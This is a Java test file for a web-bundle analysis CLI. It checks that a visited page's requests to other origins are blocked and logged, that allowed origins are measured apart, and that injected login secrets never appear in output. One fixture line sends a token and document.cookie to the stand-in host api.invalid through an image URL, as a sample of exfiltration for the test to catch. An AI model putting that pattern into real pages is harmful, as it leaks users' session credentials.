package dev.bundledoctor.cli.visit;

import static java.nio.charset.StandardCharsets.UTF_8;
import static org.assertj.core.api.Assertions.assertThat;
import static org.assertj.core.api.Assertions.assertThatThrownBy;

import com.fasterxml.jackson.databind.JsonNode;
import com.sun.net.httpserver.HttpServer;
import dev.bundledoctor.internal.fixtures.App;
import dev.bundledoctor.internal.fixtures.BuildJson;
import dev.bundledoctor.internal.fixtures.Run;
import java.io.IOException;
import java.net.InetAddress;
import java.net.InetSocketAddress;
import java.net.ServerSocket;
import java.net.SocketTimeoutException;
import java.nio.file.Path;
import java.util.List;
import java.util.concurrent.CopyOnWriteArrayList;
import org.junit.jupiter.api.Tag;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.io.TempDir;

/** What a visit lets out, and what it keeps to itself. The other origin is a server of this test. */
@Tag("slow")
class OtherOriginsTest {
    @TempDir
    Path folder;

    private final List<String> connections = new CopyOnWriteArrayList<>();

    @Test
    void nothingReachesAnotherOriginByAnyMeans() throws IOException {
        try (ServerSocket other = new ServerSocket(0, 0, InetAddress.getLoopbackAddress())) {
            String origin = "http://127.0.0.1:" + other.getLocalPort();
            VisitedSite site = VisitedSite.running(folder, """
            navigator.sendBeacon('@/beacon');
            new WebSocket('@/socket'.replace('http', 'ws'));
            fetch('@/data?token=1', { keepalive: true }).catch(() => {});
            new Worker('/worker.js');
            navigator.serviceWorker.register('/sw.js');
            document.body.insertAdjacentHTML('beforeend', '<iframe src=@/frame></iframe><link rel=preconnect href=@><img src=/logo.svg>');
            """.replace("@", origin))
                    .with("worker.js", "fetch('" + origin + "/from-worker').catch(() => {});")
                    .with("sw.js", "fetch('" + origin + "/from-service-worker').catch(() => {});")
                    .with("logo.svg", "<svg xmlns='http://www.w3.org/2000/svg'/>");

            assertThat(site.visitedFiles()).containsExactly("main.js", "worker.js");

            other.setSoTimeout(1);
            assertThatThrownBy(other::accept).isInstanceOf(SocketTimeoutException.class);
            JsonNode page = site.page("/");
            assertThat(BuildJson.texts(page, "external", "url"))
                    .contains(
                            origin + "/beacon",
                            origin + "/data",
                            origin + "/frame",
                            origin + "/from-worker",
                            origin.replace("http", "ws") + "/socket");
            assertThat(BuildJson.texts(page, "external", "blocked")).containsOnly("true");
            assertThat(BuildJson.only(page, "media", "url", "/logo.svg")
                            .at("/size/parsed")
                            .asInt())
                    .isEqualTo(41);
        }
    }

    @Test
    void anAllowedOriginIsMeasuredApart() throws IOException {
        HttpServer other = HttpServer.create(new InetSocketAddress(InetAddress.getLoopbackAddress(), 0), 0);
        other.createContext("/", exchange -> {
            connections.add(exchange.getRequestURI().getPath());
            exchange.sendResponseHeaders(200, 0);
            exchange.getResponseBody().write(VisitedSite.HEAVY.getBytes(UTF_8));
            exchange.close();
        });
        other.start();
        try {
            String origin = "http://127.0.0.1:" + other.getAddress().getPort();
            VisitedSite site = VisitedSite.running(folder, "")
                    .with("index.html", "<script src=" + origin + "/widget.js></script><script src=main.js></script>")
                    .configured("{ allow: ['" + origin + "'] }");

            assertThat(site.visitedFiles()).containsExactly("main.js");
            assertThat(connections).containsExactly("/widget.js");
            assertThat(site.page("/").at("/external/0/size/parsed").asInt()).isEqualTo(VisitedSite.HEAVY.length());
        } finally {
            other.stop(0);
        }
    }

    @Test
    void theBuildsOwnFilesOnACdnComeFromTheDisk() {
        VisitedSite site = VisitedSite.running(folder, "")
                .with("index.html", "<script type=module src=https://cdn.invalid/shop/main.js></script>");

        assertThat(site.visitedFiles()).containsExactly("main.js");
    }

    @Test
    void aLoginOpensAPageAndIsWrittenNowhere() {
        VisitedSite site = VisitedSite.running(folder, """
        const token = JSON.parse(localStorage.user ?? '{}').token;
        if (token && document.cookie) setTimeout(() => import('./admin.js'));
        else location.replace('/login.html');
        new Image().src = `https://api.invalid/${token}/${document.cookie}`;
        """)
                .with("admin.js", VisitedSite.HEAVY)
                .with("login.html", "<script>if (document.cookie) throw new Error(document.cookie)</script>")
                .configured("{ storageState: 'auth.json' }");
        new App(folder).file("auth.json", """
        {"cookies":[{"name":"session","value":"SECRET-cookie","domain":"localhost","path":"/","expires":-1,"httpOnly":false,"secure":false,"sameSite":"Lax"}],
         "origins":[{"origin":"http://localhost:5173","localStorage":[{"name":"user","value":"{\\"token\\":\\"SECRET-token\\"}"}]}]}""");

        assertThat(site.visitedFiles()).containsExactly("admin.js", "main.js");

        Run shown = site.doctor("check", "--format", "json");
        assertThat(shown.out()).contains("api.invalid", "It threw");
        assertThat(shown.out()
                        + shown.err()
                        + App.read(App.files(folder.resolve("node_modules"), ".json")
                                .get(0)))
                .doesNotContain("SECRET");
    }
}
